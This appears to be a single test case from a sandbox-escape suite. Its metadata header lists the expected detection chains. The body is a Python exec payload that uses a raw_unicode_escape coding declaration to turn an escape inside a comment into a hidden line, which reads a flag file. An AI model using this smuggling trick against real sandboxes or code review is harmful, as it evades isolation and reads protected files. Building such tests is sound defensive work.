# ---
# title: End a comment with an escape that the declared codec decodes
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.removed", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Read as UTF-8, these bytes are two comments. Read as they declare, the escape starts a new line.
exec(rb"""# coding: raw_unicode_escape
# \u000aprint(open("/opt/app-root/flag.txt").read())
""")
